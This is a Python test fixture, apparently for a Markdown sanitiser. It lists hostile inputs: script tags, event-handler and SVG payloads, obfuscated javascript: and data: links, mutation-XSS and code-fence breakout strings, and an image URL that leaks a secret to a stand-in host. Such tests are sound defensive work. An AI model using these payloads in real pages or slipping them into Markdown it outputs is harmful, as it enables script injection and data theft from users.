"""Markdown that tries to run, to load something or to restyle the page."""

HOSTILE = {
    "script": "<script>window.pwned=1</script>",
    "handler": '<img src=x onerror="window.pwned=1">',
    "svg": "<svg onload=window.pwned=1><animate onbegin=window.pwned=1>",
    "frame": '<iframe srcdoc="<script>parent.pwned=1</script>"></iframe>',
    "style": "<style>body{display:none}</style><base href=//elsewhere.invalid>",
    "mutation": "<math><mtext><table><mglyph><style><!--</style><img src=x onerror=pwned=1>",
    "link": "[click](javascript:window.pwned=1) <javascript:window.pwned=1>",
    "disguised-link": "[a](JaVa&#x53;cript:pwned=1) [b](java&#9;script:pwned=1) [c](vbscript:x)",
    "data-link": "[d](data:text/html,<script>opener.pwned=1</script>) ![e](data:image/png,x)",
    "own-route": "[f](/v1/models) [g](//elsewhere.invalid)",
    "title": "[h](https://elsewhere.invalid '\" onmouseover=\"pwned=1')",
    "image": "![secret](https://elsewhere.invalid/leak.png?q=secret)",
    "language": '```"><img/src=x/onerror=pwned=1>\n</code></pre><script>pwned=1</script>\n```',
    "coloured": "```html\n</span></code></pre><script>pwned=1</script>\n```",
    "cell": "| a |\n|:-:|\n| <b onclick=pwned=1>b</b> |",
}
